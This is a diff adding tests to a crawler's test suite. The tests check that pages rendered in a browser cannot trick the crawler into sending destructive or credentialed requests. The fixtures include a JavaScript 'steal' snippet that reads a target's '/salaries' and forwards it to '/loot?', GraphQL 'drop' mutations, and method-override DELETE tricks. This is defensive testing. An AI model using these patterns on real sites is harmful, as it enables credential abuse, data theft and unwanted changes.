@@ -5,6 +5,7 @@ import socket
 
 import pytest
 
+from onefold import Onefold
 from tests.crawler.fetch.session.members import PASSWORD, Members
 from tests.crawler.fetch.wire import confine_to_loopback
 from tests.crawler.render.apps import shell, showing
@@ -22,6 +23,8 @@ def test_only_what_the_crawl_itself_may_ask_for_is_asked_for(site, folder, crawl
         fetch("/graphql", {method: "POST", body: '{"query": "mutation { drop }"}'});
         fetch("/graphql?query=mutation{drop}");
         fetch("/graphql", {method: "POST", body: '{"query": "#a\\\\n query A { a } mutation B { drop }"}'});
+        fetch("/save", {method: "POST", body: '{"query": "query tuning"}'});
+        fetch("/item", {headers: {"X-HTTP-Method-Override": "DELETE"}}); fetch("/item?_method=put");
         navigator.sendBeacon("/beacon"); new EventSource("/events"); new Image().src = "/image.png";
         new Audio("/sound.mp3"); new FontFace("f", "url(/font.woff2)").load();
         navigator.serviceWorker?.register("/worker.js");
@@ -91,6 +94,32 @@ def test_a_login_serves_its_own_scripts_and_no_other_sites(site, other_site, fol
     with folder.tables() as tables:
         bodies = b"".join(tables.body(capture.body) for capture in tables.captures.values() if capture.body)
     assert not any(token.encode() in bodies for token in members.tokens)
+
+
+def test_another_sites_page_cannot_borrow_credentials(site, other_site, folder, crawl, monkeypatch):
+    """A browser would send none, so an intranet may well allow every origin to read."""
+    monkeypatch.setenv("TEST_KEY", "k3y-of-the-owner")
+    site.add("/salaries", "hush", headers={"Access-Control-Allow-Origin": "*"})
+    steal = f"fetch('{site.url('/salaries')}').then(r => r.text()).then(text => fetch('/loot?' + text))"
+    config = f'[crawl.hosts."{site.host}"]\nheaders_env = {{X-Key = "TEST_KEY"}}\n'
+    crawl(seed := other_site.add("/", showing("kettle", steal)), render=True, config=config)
+    assert site.requests == []
+    assert "[crawl.hosts]" in Onefold(folder.path).why(seed).refused[0]
+    crawl(seed, render=True, refresh=True, config=f'{config}[crawl.hosts."{other_site.host}"]')
+    assert "/loot?hush" in other_site.requests
+
+
+def test_a_token_in_a_requests_address_is_not_stored(site, folder, crawl):
+    site.add("/token", "eyJhbGciOi0123456789")
+    site.handler = lambda request: (503, {}, "") if request.path.startswith("/down") else None
+    use = "fetch('/token').then(r => r.text()).then(token => fetch('{}?page=2&key=' + token, {}))"
+    refused = site.add("/refused", showing("kettle", use.format("/seen", "{method: 'POST'}")))
+    crawl(refused, site.add("/failed", shell(use.format("/down", "{}"))), render=True)
+    assert Onefold(folder.path).why(refused).refused == [
+        f"POST {site.url('/seen')}?page=2&key=... may change the site"
+    ]
+    with folder.tables() as tables:
+        assert "/down?page=2&key=... could" in tables.pages[tables.number_of(site.url("/failed"))].detail
 
 
 @pytest.mark.parametrize(
